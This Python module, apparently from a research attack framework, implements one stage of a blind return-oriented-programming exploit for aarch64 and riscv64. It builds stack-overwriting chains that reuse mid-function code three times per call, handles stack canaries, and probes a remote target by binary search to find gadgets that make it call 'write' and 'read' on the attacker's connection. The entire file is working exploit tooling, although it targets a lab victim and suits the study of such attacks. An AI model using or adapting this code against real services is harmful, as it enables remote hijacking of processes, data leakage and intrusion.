"""Calls `read` or `write` through a gadget that was never seen.

Compilers leave no `pop` of an argument register on aarch64 and riscv64. But a function that calls
in a loop keeps its arguments where the stack decides them: in saved registers, which its own
epilogue loads, or without optimization in its frame. So the middle of such a function, entered
three times in a row, is a whole call: the first turn sets the frame pointer, the second loads the
registers or calls, and the third calls. A turn with nonsense in its arguments fails, and returns.
"""

from collections.abc import Callable, Iterator, Sequence
from dataclasses import dataclass, replace
from functools import cache, partial
from itertools import permutations
from typing import Literal, NamedTuple, TypeAlias

from rewritelab.attacks.blind.hijack import Frame, Hijack
from rewritelab.attacks.victims.doorman import LONGEST_REPLY, Reply

Role: TypeAlias = Literal["descriptor", "data", "size", "-"]

SMALLEST_FRAME = 4
"""Three arguments and a return address."""

_TURNS = 3
_ARGUMENTS: tuple[Role, ...] = ("descriptor", "data", "size")
_PROOF = b"<proof!>"
_BUFFER_DISTANCE = 1024
_NO_DESCRIPTOR = 0x7777


@dataclass(frozen=True)
class Gadget:
    address: int
    frame: Frame
    roles: tuple[Role, ...]
    """Of the words between the first turn's return address and the second's."""
    framed: bool
    """Whether the arguments are in a frame, and not in saved registers."""


_Attempt: TypeAlias = Callable[[Sequence[Gadget]], Reply]


class Call(NamedTuple):
    gadget: Gadget
    descriptor: int
    data: int
    size: int


def buffer_of(hijack: Hijack) -> int:
    """Stack that nothing else uses."""
    return hijack.filler + _BUFFER_DISTANCE


def chain_of(hijack: Hijack, calls: Sequence[Call]) -> list[int]:
    """It ends in a crash."""
    chain = [0] * _length(calls)  # an idle turn has a size of 0, and so consumes no input
    entry = moved = 0
    saved = 1 + hijack.extra  # how far below a return address the frame pointer is
    for gadget, descriptor, data, size in calls:
        first = moved + gadget.frame.return_slot
        second = first + gadget.frame.size
        third = second + gadget.frame.size
        chain[entry] = chain[first] = chain[second] = gadget.address
        chain[first - saved] = hijack.address_of(second - saved) + hijack.isa.frame_pointer_bias
        chain[third - saved] = hijack.filler
        # An int is the lower half. The upper one keeps descriptor 0 from passing for a number.
        values = {"descriptor": _NO_DESCRIPTOR << 32 | descriptor, "data": data, "size": size}
        chain[first + 1 : second] = [values.get(role, hijack.filler) for role in gadget.roles]
        if hijack.canary:
            chain[first - 1] = chain[second - 1] = chain[third - 1] = hijack.canary
        entry, moved = third, moved + _TURNS * gadget.frame.size
    return chain


def try_writing(hijack: Hijack, address: int, frame: Frame) -> Gadget | None:
    """Whether the code there can be made to send the client a word of the payload."""

    # Framed ones first: to code that has a frame, the others are fatal.
    gadgets = [
        *_arrangements(hijack, address, frame, True),
        *_arrangements(hijack, address, frame, False),
    ]
    return _single_out(gadgets, partial(_send_proof, hijack), partial(writes, hijack))


def writes(hijack: Hijack, gadget: Gadget) -> bool:
    """Twice in a row, so that it cannot depend on what the worker left in the registers."""
    return _send_proof(hijack, [gadget, gadget]).text == 2 * _PROOF


def _send_proof(hijack: Hijack, gadgets: Sequence[Gadget]) -> Reply:
    proof = hijack.address_of(_length([Call(gadget, 0, 0, 0) for gadget in gadgets]))
    chain = chain_of(hijack, [Call(gadget, 1, proof, len(_PROOF)) for gadget in gadgets])
    return hijack.target.probe(hijack.payload([*chain, int.from_bytes(_PROOF, "little")]))


def try_reading(hijack: Hijack, address: int, frame: Frame, writer: Gadget) -> Gadget | None:
    """Whether it can be made to read on from the connection. The writer shows what arrived."""
    buffer, twice = buffer_of(hijack), 2 * _PROOF

    def attempt(gadgets: Sequence[Gadget]) -> Reply:
        calls = [Call(gadget, 0, buffer, len(_PROOF)) for gadget in gadgets]
        # Else a first turn could use up the input, with what the worker left in the registers.
        clearing = Call(writer, 1, buffer, 0)
        chain = chain_of(hijack, [clearing, *calls, Call(writer, 1, buffer, len(twice))])
        # Wrong arrangements may read some of it, to other places.
        return hijack.target.probe(hijack.payload(chain), twice * len(gadgets))

    def works(gadget: Gadget) -> bool:
        arrived = attempt([gadget]).text
        return arrived.startswith(_PROOF) and arrived != twice

    return _single_out(_arrangements(hijack, address, frame, writer.framed), attempt, works)


def _single_out(
    gadgets: Sequence[Gadget], attempt: _Attempt, works: Callable[[Gadget], bool]
) -> Gadget | None:
    """The arrangement that works, without its idle words.

    Each argument must matter exactly once. Otherwise the call worked by luck, with a value left in
    a register or a sum that 0 does not change, and would fail with other arguments.
    """
    gadget = next(filter(works, _promising(gadgets, attempt)), None)
    if gadget is None:
        return None
    for n in range(len(gadget.roles)):
        simpler = replace(gadget, roles=(*gadget.roles[:n], "-", *gadget.roles[n + 1 :]))
        if simpler != gadget and works(simpler):
            gadget = simpler
    return gadget if all(gadget.roles.count(role) == 1 for role in _ARGUMENTS) else None


def _promising(gadgets: Sequence[Gadget], attempt: _Attempt) -> Iterator[Gadget]:
    """One probe tries all arrangements in a row. If the proof shows, each half is tried."""
    reply = attempt(gadgets)
    if len(gadgets) == 1:
        yield from gadgets if _PROOF in reply.text else ()
    # A long chain can run out of time without being stuck, and a flood can bury the proof.
    elif _PROOF in reply.text or (_cut_short(reply) and not _cut_short(attempt(gadgets[:1]))):
        yield from _promising(gadgets[: len(gadgets) // 2], attempt)
        yield from _promising(gadgets[len(gadgets) // 2 :], attempt)


def _cut_short(reply: Reply) -> bool:
    return reply.hung or len(reply.text) == LONGEST_REPLY


def _length(calls: Sequence[Call]) -> int:
    moved = sum(_TURNS * call.gadget.frame.size for call in calls)
    return moved + max(call.gadget.frame.return_slot for call in calls)


def _arrangements(hijack: Hijack, address: int, frame: Frame, framed: bool) -> list[Gadget]:
    # Saved registers can reach up to a canary. A frame ends at the saved frame pointer.
    idle: list[Role] = ["-"] * (hijack.extra if framed else hijack.extra // 2)
    patterns = _roles(frame.size - 1 - len(idle), framed)
    return [Gadget(address, frame, (*roles, *idle), framed) for roles in patterns]


@cache
def _roles(words: int, framed: bool) -> list[tuple[Role, ...]]:
    """Repeating patterns, which are far fewer than the ways to pick three words."""
    units = [*permutations(_ARGUMENTS)]
    if not framed:
        # Saved registers that serve other ends may lie between the three.
        units += permutations((*_ARGUMENTS, "-"))
    patterns = [(unit * words)[:words] for unit in units]
    if framed:
        patterns = [(*pattern[:-1], "-") for pattern in patterns]  # the saved frame pointer
    return [pattern for pattern in dict.fromkeys(patterns) if set(_ARGUMENTS) <= set(pattern)]
